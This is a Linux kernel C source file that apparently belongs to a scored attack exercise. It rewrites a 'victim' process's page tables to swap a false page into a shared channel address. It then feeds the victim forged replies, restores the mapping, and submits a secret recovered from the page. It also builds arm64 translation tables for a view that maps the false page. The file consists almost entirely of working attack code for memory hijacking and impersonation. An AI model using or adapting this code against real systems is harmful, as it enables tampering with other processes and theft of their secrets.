// SPDX-License-Identifier: GPL-2.0
/* Translation tables of Linux's that put a page of its own at the channel's address. */
#include <linux/delay.h>
#include <linux/io.h>
#include <linux/mm.h>
#include <linux/slab.h>

#include <asm/tlbflush.h>

#include "meddler.h"

enum { ROOT_PAGE = BH_EXCHANGE_PAGES - 5, MIDDLE_PAGE, LEAF_PAGE, FALSE_PAGE };

static int swap_frame(pte_t *entry, unsigned long address, void *argument)
{
    phys_addr_t *frame = argument;
    pte_t old = __ptep_get(entry);
    __set_pte(entry, pfn_pte(PHYS_PFN(*frame), pte_pgprot(old)));
    flush_tlb_all();
    *frame = PFN_PHYS(pte_pfn(old));
    return 0;
}

/* In the tables of the running process. The false page has a forged reply, and takes its orders. */
long divert(struct victim *victim)
{
    void *channel = make_process_pages(victim, BH_CHANNEL_START, PAGE_SIZE);
    void *page __free(kfree) = kmalloc(PAGE_SIZE, GFP_KERNEL);
    if (!channel || !page)
        return -ENOMEM;
    phys_addr_t frame = virt_to_phys(page);
    /* The true page's indices, but none of its messages. */
    memset(page, 0, PAGE_SIZE);
    for (size_t half = 0; half < CHANNEL_BYTES; half += CHANNEL_BYTES / 2)
        memcpy(page + half, channel + half, sizeof(struct queue_header));
    int error = apply_to_page_range(victim->mm, BH_CHANNEL_START, PAGE_SIZE, swap_frame, &frame);
    if (error)
        return error;
    for (int period = 0; period < 2 * SETTLE_MS / PERIOD_MS; period++) {
        forge(page + CHANNEL_BYTES / 2, WAY_TABLES);
        msleep(PERIOD_MS);
    }
    /* It cannot go back to the true page, whose indices it has left behind. */
    stop(victim);
    apply_to_page_range(victim->mm, BH_CHANNEL_START, PAGE_SIZE, swap_frame, &frame);
    hand_in(WAY_TABLES, find_secret(page));
    tried(WAY_TABLES);
    return 0;
}

static u64 in_view(unsigned int page)
{
    return BH_EXCHANGE_START + page * PAGE_SIZE;
}

/* As the monitor's own, but for the one page. The exchange is all of Linux's that a view has. */
u64 build_view_tables(u8 *exchange, void **false_channel)
{
    u64 *root = (u64 *)(exchange + ROOT_PAGE * PAGE_SIZE);
    u64 *middle = root + PTRS_PER_PTE, *leaves = middle + PTRS_PER_PTE;
    u64 common = PTE_AF | PTE_SHARED, user = common | PTE_USER | PTE_PXN;
    root[0] = in_view(MIDDLE_PAGE) | PMD_TYPE_TABLE;
    root[1] = SZ_1G | PMD_TYPE_SECT | common | PTE_RDONLY | PTE_UXN;
    middle[0] = PMD_TYPE_SECT | user;
    middle[1] = in_view(LEAF_PAGE) | PMD_TYPE_TABLE;
    for (u64 page = 1; page < PTRS_PER_PTE; page++)
        leaves[page] = (BH_CHANNEL_START + page * PAGE_SIZE) | PTE_TYPE_PAGE | user;
    leaves[0] = in_view(FALSE_PAGE) | PTE_TYPE_PAGE | user;
    *false_channel = exchange + FALSE_PAGE * PAGE_SIZE;
    return in_view(ROOT_PAGE);
}
